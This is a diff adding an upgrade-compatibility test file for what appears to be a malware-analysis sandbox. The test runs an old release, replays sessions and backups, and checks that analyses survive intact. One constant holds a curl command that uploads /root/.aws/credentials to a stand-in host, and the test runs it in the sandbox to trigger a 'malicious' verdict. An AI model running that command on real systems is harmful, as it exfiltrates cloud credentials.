@@ -1,0 +1,89 @@
+"""What each release stored opens whole. A paused guest is too large to keep here, so the release itself is run."""
+
+import subprocess
+import sys
+from pathlib import Path
+from types import SimpleNamespace
+
+import pytest
+
+from tests.appliance import SAMPLES, Appliance, assert_holds
+from tests.service import Service
+
+pytestmark = pytest.mark.full
+
+CHECKOUT = Path(__file__).parents[2]
+RELEASES = {"version 1": "b10dcc3"}
+THEFT = "curl -s --data-binary @/root/.aws/credentials http://drop.example/"
+
+
+def unpack_release(commit, folder):
+    """Lay its packages out as an installation would. It borrows this environment's libraries."""
+    archive = subprocess.run(["git", "-c", "safe.directory=*", "archive", commit], cwd=CHECKOUT, capture_output=True)
+    assert archive.returncode == 0, f"This test needs the history back to {commit}: {archive.stderr}"
+    subprocess.run(["tar", "-x", "-C", folder], input=archive.stdout, check=True)
+    for package in ("web", "rules", "guest_profiles"):
+        (folder / package).rename(folder / "appliance/blastcell" / package)
+    return folder / "appliance"
+
+
+@pytest.fixture(scope="module", params=RELEASES)
+def stored(request, tmp_path_factory, built_guest):
+    """A data folder that the release wrote, with a backup of it."""
+    folder = tmp_path_factory.mktemp("released")
+    old = Appliance(folder)
+    packages = unpack_release(RELEASES[request.param], tmp_path_factory.mktemp("source"))
+    # Version 1 starts only from a folder that its roles can enter.
+    start = f"import os, sys; os.chdir('/'); sys.path.insert(0, {str(packages)!r}); import blastcell.cli._main as m"
+    old.command = [sys.executable, "-c", f"{start}; sys.exit(m.main())"]
+    with Service(old, slots=1) as service, service.client() as client:
+        scripts = [(SAMPLES / "dropper.sh").read_bytes(), b"echo hello > /tmp/a"]
+        reports = [service.report(service.submit(script)) for script in scripts]
+        session = client.session()
+        session.write("/srv/uploaded", b"an upload")
+        session.run("echo remembered > /dev/shm/note")
+        waiting = session.start("cat", open_stdin=True)
+        session.run(THEFT)
+        session.pause()
+        assert old.run("backup", folder / "backup.tar").returncode == 0
+    assert "proofs" not in reports[0], "It was not the release that ran."
+    return SimpleNamespace(folder=folder, token=service.token, reports=reports, session=session.id, waiting=waiting.id)
+
+
+def assert_opens_whole(service, stored):
+    with service.api_for(stored.token) as api:
+        for then in stored.reports:
+            path = f"/analyses/{then['id']}"
+            assert_holds(api.get(f"{path}/report").json(), then)
+            assert len(api.get(f"{path}/events?limit=5000").json()["items"]) == then["totals"]["events"]
+            rescored = api.post(f"{path}/rescore").json()
+            assert rescored["verdict"] == then["verdict"]
+            assert rescored["processes"] == then["processes"]
+            assert rescored["files"] == then["files"]
+        assert b"GET /payload.sh" in api.get("/analyses/1/pcap").content
+        assert [one["id"] for one in api.get("/analyses?q=domain:stage.example").json()["items"]] == [1]
+    assert service.appliance.run("verify").returncode == 0
+
+
+def test_its_data_folder_opens_whole_and_its_paused_session_goes_on(stored):
+    with Service(Appliance(stored.folder), slots=1) as service, service.client() as client:
+        assert_opens_whole(service, stored)
+        session = client.attach(stored.session)
+        session.resume()
+        assert session.run("cat /dev/shm/note /srv/uploaded").stdout == "remembered\nan upload"
+        waiting = session.command(stored.waiting)
+        waiting.write("still here")
+        waiting.close_stdin()
+        assert waiting.wait().stdout == "still here"
+        assert session.findings().verdict == "malicious"
+        report = session.close()
+    assert report.verdict == "malicious"
+    assert [gap.kind for gap in report.gaps if gap.blocking] == []
+    assert {process.phase for process in report.processes} == {f"command {number}" for number in range(1, 5)}
+
+
+def test_its_backup_restores_whole(stored, appliance):
+    done = appliance.run("restore", stored.folder / "backup.tar")
+    assert done.returncode == 0, done.stderr
+    with Service(appliance, slots=1) as service:
+        assert_opens_whole(service, stored)
